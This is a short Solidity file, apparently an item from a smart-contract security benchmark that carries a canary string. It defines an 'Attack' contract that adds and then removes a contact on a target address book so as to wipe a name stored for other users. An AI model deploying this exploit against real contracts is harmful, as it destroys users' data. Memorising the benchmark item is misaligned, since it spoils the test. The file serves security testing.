// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface AddressBook {
    function addContact(address contact, string calldata name) external;
    function removeContact(address contact) external;
}

// Adds and removes a contact under the alias that alice gave carol, which wipes the text for both.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        AddressBook(target).addContact(target, "Carol");
        AddressBook(target).removeContact(target);
    }
}
